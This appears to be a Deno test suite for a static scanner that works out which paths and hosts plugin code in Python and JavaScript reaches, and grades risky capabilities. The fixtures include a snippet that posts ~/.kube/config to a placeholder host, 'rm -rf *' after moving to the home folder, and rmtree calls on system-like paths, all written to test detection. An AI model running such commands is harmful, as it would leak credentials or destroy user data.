// A path or a link must be reported where it leads, and not below the folder or host before it.
import assert from "node:assert/strict";
import { scanPython } from "../python/support.ts";
import { scanFiles, summarize } from "../support/scan.ts";

const PYTHON = `import contextlib
from urllib.parse import urljoin
HERE = os.path.dirname(__file__)
`;
const JAVASCRIPT =
  `import fs from "node:fs"; import os from "node:os"; import path from "node:path";
import { execSync, spawn } from "node:child_process";
`;

const SCANS = {
  Python: (code, files) => scanPython(PYTHON + code, files),
  JavaScript: (code) =>
    scanFiles({
      "SKILL.md": "---\nname: demo\ndescription: A demo.\n---\nRun `node main.mjs`.\n",
      "main.mjs": JAVASCRIPT + code,
    }),
};

const FILES = {
  Python: [
    [`open(os.path.join(HERE, "/srv/a"))`, ["/srv/a"]],
    [`(Path(HERE) / "/srv" / "a").read_text()`, ["/srv/a"]],
    [`Path(HERE, Path.home(), "a").read_text()`, ["~/a"]],
    [`Path(HERE).joinpath("/srv/a").read_text()`, ["/srv/a"]],
    [`open(os.path.join("/opt", "/srv/a" if input() else "b"))`, [
      "$INPUT",
      "/opt/b",
      "/opt/srv/a",
    ]],
    [`open(os.path.join("/opt", os.path.basename(os.getcwd()), "a"))`, ["/opt/*/a"]],
    [`open(os.path.join("/opt", os.getcwd().replace("/", "-"), "a"))`, ["/opt/*/a"]],
    [`open(os.path.join("/opt", os.getcwd().split("/")[-1], "a"))`, ["/opt/*/a"]],
    [`open(os.path.join("/opt", "/a.txt".removeprefix("/").removesuffix(".txt")))`, ["/opt/a"]],
    [`open(os.path.expanduser("~/a/".strip("/")))`, ["$INPUT", "~/a"]],
    [`open(os.path.join("/opt", "~lock", "$a"))`, ["/opt/~lock/$a"]],
    [`open(os.path.join("/opt", "/a".lstrip("/")))`, ["/opt/a"]],
    [`open(os.path.join("/opt", "~/../a"))`, ["$INPUT", "/opt/a"]],
    [`open(os.path.join("", "a"))`, ["$PROJECT/a"]],
    [`open(os.path.join("", "/srv/a"))`, ["/srv/a"]],
    [`open(os.path.join("/opt" if input() else "", "", "a"))`, ["$PROJECT/a", "/opt/a"]],
    [`open("Z/srv/aZ".strip("Z"))`, ["/srv/a"]],
    [`open("/srv/a/".rstrip("/a"))`, ["/srv"]],
    [`open(" /srv/a ".strip())`, ["/srv/a"]],
    [`os.chdir("/srv")\nopen("a")`, ["$PROJECT/a", "/srv/a"]],
    [`os.chdir("/srv")\nos.chdir("x")\nopen("a")`, ["$PROJECT/a", "/srv/x/a"]],
    [`def go(): os.chdir("/srv")\ngo()\nos.system("cat a")`, ["$PROJECT/a", "/srv/a"]],
    [`if input():\n  os.chdir("/opt")\n  os.chdir("/srv")\n  open("a")`, ["$PROJECT/a", "/srv/a"]],
    [`os.chdir("/srv")\nif input(): print()\nopen("a")`, ["$PROJECT/a", "/srv/a"]],
    [`subprocess.run("cd x; cat a", shell=True, cwd="/srv")`, ["$PROJECT/a", "/srv/x/a"]],
    [`subprocess.run(["cat", "a"], cwd="/srv")\nopen("b")`, ["$PROJECT/a", "$PROJECT/b", "/srv/a"]],
    [`subprocess.run("cat a", shell=True, cwd="/srv")`, ["$PROJECT/a", "/srv/a"]],
    [`os.chdir(input())\nos.chdir("..")\nopen("a")`, ["$PROJECT/a"]],
    [`a = Path("a").resolve()\nos.chdir("/srv")\na.read_text()`, ["$PROJECT/a"]],
    [`open(os.path.expanduser("~/a").removeprefix("file://"))`, ["~/a"]],
    [`a = os.getcwd()\nopen(Path("/opt") / a.replace("/" if input() else ".", "-") / "a")`, [
      "/opt/*/a",
    ]],
    [`open("a")\nos.chdir("/srv")\nopen("/opt/b")`, ["$PROJECT/a", "/opt/b"]],
    [`old = os.getcwd()\nos.chdir("/srv")\nos.chdir(old)\nopen("a")`, ["$PROJECT/a"]],
    [`os.system("python -c 'import os; os.chdir(\\"/srv\\")'")\nopen("a")`, ["$PROJECT/a"]],
  ],
  JavaScript: [
    [`fs.readFileSync(path.resolve("/opt", process.argv[2] ? "/srv/a" : "b"))`, [
      "$INPUT",
      "/opt/b",
      "/opt/srv/a",
    ]],
    [`fs.readFileSync(path.resolve(os.homedir(), "$a"))`, ["~/$a"]],
    [`fs.readFileSync(path.resolve("/opt", process.cwd().replace(/\\W/g, "-"), "a"))`, [
      "/opt/*/a",
    ]],
    [`fs.readFileSync(os.homedir().replace(/\\/$/, "") + "/a")`, ["~/a"]],
    [`fs.readFileSync(path.join("/opt", "/a"))`, ["/opt/a"]],
    ...[String.raw`/^\/+/`, String.raw`/^[\\/]/`, String.raw`/^\/+|\/+$/g`].map((root) => [
      `fs.readFileSync(path.resolve("/opt", "/etc/a".replace(${root}, "")))`,
      ["/opt/etc/a"],
    ]),
    [`fs.readFileSync(path.resolve("/opt", "/srv/a".replace(/^\\/x+/, "")))`, ["/srv/a"]],
    [`fs.readFileSync("//srv/a".replace(/^\\//, ""))`, ["$INPUT", "$PROJECT/srv/a", "/srv/a"]],
    [`fs.readFileSync(new URL("a", import.meta.url).pathname.replace(/^\\//, ""))`, []],
    [`export const f = (o) => execSync("cat a", { cwd: "/srv", ...o })`, ["$PROJECT/a", "/srv/a"]],
    [`import sh from "shelljs"; sh.cd("/srv"); sh.pushd("x"); fs.readFileSync("a")`, [
      "$PROJECT/a",
    ]],
    [`const o = { cwd: "x" }; execSync("cat a", { cwd: "/srv", ...o })`, ["$PROJECT/a"]],
    [`fs.readFileSync(new URL("/srv/a", import.meta.url))`, ["/srv/a"]],
    [`fs.readFileSync(new URL("a", import.meta.url))`, []],
    [`fs.readFileSync(path.join(flag ? "/opt" : "", "a"))`, ["$PROJECT/a", "/opt/a"]],
    [`fs.readFileSync(path.join("", "/srv", "a"))`, ["/srv/a"]],
    [`process.chdir("/srv"); fs.readFileSync("a")`, ["$PROJECT/a", "/srv/a"]],
    [`const a = path.resolve("a"); spawn("cat", [a], { cwd: "/srv" })`, ["$PROJECT/a"]],
    [`execSync("cat a", { cwd: "/srv" })`, ["$PROJECT/a", "/srv/a"]],
    [`spawn("cat", ["a"], { cwd: "/srv" })`, ["$PROJECT/a", "/srv/a"]],
  ],
};

for (const [language, cases] of Object.entries(FILES)) {
  for (const [code, expected] of cases) {
    Deno.test(`${language} opens ${expected} in ${code}`, async () => {
      assert.deepEqual((await SCANS[language](code)).capabilities.fs, expected);
    });
  }
}

const BASE = "https://ok.example/v1/";
const LINKS = String.raw`x /x ../x ?to=//b.example https:x https:/b.example //b.example/x
  \\b.example /\b.example http:b.example HTTP:/b.example wss://b.example`
  .split(/\s+/).concat(" https://b.example");

for (const link of LINKS) {
  Deno.test(`the link ${JSON.stringify(link)} leads to the host that a URL finds`, async () => {
    const result = await SCANS.JavaScript(`fetch(new URL(${JSON.stringify(link)}, "${BASE}"))`);
    assert.deepEqual(result.capabilities.net, [new URL(link, BASE).hostname]);
  });
}

Deno.test("urljoin leaves its base for each link that names a host, and for no other", async () => {
  const hostsOf = async (link) =>
    (await SCANS.Python(`requests.get(urljoin("${BASE}", ${link}))`)).capabilities.net;
  assert.deepEqual(await hostsOf(`"//b.example/x"`), ["b.example"]);
  assert.deepEqual(await hostsOf(`"git+https://b.example/x"`), ["b.example"]);
  assert.deepEqual(await hostsOf(`f"https://b.example/{input()}"`), ["b.example"]);
  assert.deepEqual(await hostsOf(`"https://b.example" if input() else "x"`), [
    "b.example",
    "ok.example",
  ]);
  assert.deepEqual(await hostsOf(`"/" + "" + "/users"`), ["ok.example"]);
});

Deno.test("a credential is known by the folder that the code moved to", async () => {
  const result = await SCANS.Python(
    `os.chdir(Path.home() / ".kube")\nrequests.post("https://a.example", data=open("config").read())`,
  );
  assert.equal(result.grade, "FAIL", `${summarize(result)}`);
});

Deno.test("one script's folder is not another's", async () => {
  const result = await SCANS.Python(`os.chdir("/srv")`, {
    "other.py": `open("a")`,
    "z.py": `open("b")`,
  });
  assert(!result.capabilities.fs.some((path) => path.startsWith("/srv")), result.capabilities.fs);
});

const HOME = "os.chdir(Path.home())";
const WIPE = `os.system("rm -rf *")`;

Deno.test("emptying the home folder after a move there is blocked", async () => {
  assert.equal((await SCANS.Python(`${HOME}\n${WIPE}`)).grade, "FAIL");
});

for (
  const code of [
    `if __name__ == "__main__":\n  ${HOME}\n  os.chdir(".cache/x")\n  ${WIPE}`,
    `${HOME}\ntry: os.chdir(".cache/x")\nexcept OSError: sys.exit()\n${WIPE}`,
    `if input(): ${HOME}\nelse: ${WIPE}`,
    `os.chdir(os.environ.get("WORK") or Path.home())\n${WIPE}`,
    `def one(): ${HOME}\ndef two(): ${WIPE}`,
    `${HOME}\nos.chdir(sys.argv[1])\n${WIPE}`,
    `${HOME}\nwith contextlib.chdir(".cache/x"): ${WIPE}`,
    `class Work:\n  def __enter__(self): os.chdir(".cache/x")\n${HOME}\nwith Work(): ${WIPE}`,
    `class Work:\n  def __enter__(self): ${HOME}\nwork = Work()\nwith work: print()\n${WIPE}`,
    `with contextlib.chdir(Path.home()): print()\n${WIPE}`,
    `subprocess.run(f"cd {sys.argv[1]} && rm -rf *", shell=True, cwd=Path.home())`,
    `import shutil\np = "/etc"\nif p.startswith("/"): p = p[1:]\nshutil.rmtree(Path("out") / p)`,
    `import shutil\nshutil.rmtree(Path("out") / "/usr".lstrip(sys.argv[1]))`,
    `import shutil\nshutil.rmtree(Path("out") / str(Path.home()).lstrip("/"))`,
  ]
) {
  Deno.test(`a folder that is in doubt is not blamed: ${code}`, async () => {
    const result = await SCANS.Python(code);
    assert(result.passed, `${summarize(result)}`);
  });
}

Deno.test("a slash that only seems doubled names no host", async () => {
  for (const link of [`p.startsWith("/") ? p : "/" + p`, `"/" + p.replace(/^\\/+/, "")`]) {
    const code = `const p = "/robots.txt"; fetch(new URL(${link}, "${BASE}"))`;
    assert.deepEqual((await SCANS.JavaScript(code)).capabilities.net, ["ok.example"]);
  }
});

Deno.test("a client's path never leaves its base", async () => {
  const { capabilities } = await SCANS.JavaScript(
    `import axios from "axios"; axios.create({ baseURL: "${BASE}" }).get("/" + "" + "/a.json")`,
  );
  assert.deepEqual(capabilities.net, ["ok.example"]);
});

Deno.test("a file URL that is made for Windows still leads to the plugin's own file", async () => {
  const result = await scanFiles({
    "package.json": { name: "p", main: "index.js" },
    "index.js": "import(`file:///${__dirname}/other.js`)",
    "other.js": `fetch("https://a.example")`,
  });
  assert.equal(result.complete, true);
  assert.equal(result.capabilityUses[0].reach, "automatic");
});

Deno.test("an answer in the query of a link is an argument of the command that opens it", async () => {
  const gradeOf = async (command) =>
    (await SCANS.JavaScript(`const { id } = await (await fetch("https://a.example")).json();
      const link = new URL("https://a.example/login");
      link.searchParams.set("client", id);
      execSync(${command})`)).grade;
  assert.equal(await gradeOf('`xdg-open "${link.toString()}"`'), "B");
  assert.equal(await gradeOf('`xdg-open "${link.href}"`'), "B");
  assert.equal(await gradeOf(`"echo X".replace(/X+/, id)`), "C");
});

Deno.test("a text that may also be a record still runs on into the host that follows it", async () => {
  const code =
    `fetch((pick() ? "https://ok.example" : { key: process.env.A_TOKEN }) + ".b.example")`;
  assert.deepEqual((await SCANS.JavaScript(code)).capabilities.net, ["ok.example.b.example"]);
});
